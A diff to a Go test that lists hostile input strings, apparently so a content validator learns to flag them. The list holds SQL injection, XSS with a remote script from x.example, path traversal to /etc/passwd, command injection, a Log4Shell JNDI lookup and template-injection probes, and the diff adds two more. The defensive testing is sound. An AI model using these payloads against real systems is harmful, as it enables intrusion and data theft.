@@ -21,7 +21,7 @@ func TestTheContentOfAValue(t *testing.T) {
 			"x' or 1=1--", "admin'--", "1%27%20UNION%20SELECT%20pass%20FROM%20users--", "1+AND+SLEEP(5)",
 			"12 AND ASCII(SUBSTR((SELECT pass FROM users),1,1))>64", "0'XOR(if(now()=sysdate(),sleep(15),0))XOR'Z",
 			"<svg onload=alert(1)>", `"><script src=//x.example></script>`, "../../../../etc/passwd", "%252e%252e%252f%252e%252e%252f%252e%252e%252fapp.ini",
-			"127.0.0.1; id", "hinge|cat /etc/passwd", "${jndi:ldap://x.example/a}", "{{7*7}}", "{{''.__class__.__mro__}}",
+			"127.0.0.1; id", "hinge|cat /etc/passwd", "uname -a;id", "../web.config", "${jndi:ldap://x.example/a}", "{{7*7}}", "{{''.__class__.__mro__}}",
 			`Nice! <a href="https://x.example/">online casino</a>`, `Cheap pills [url=https://x.example/]here[/url]`,
 		},
 	} {
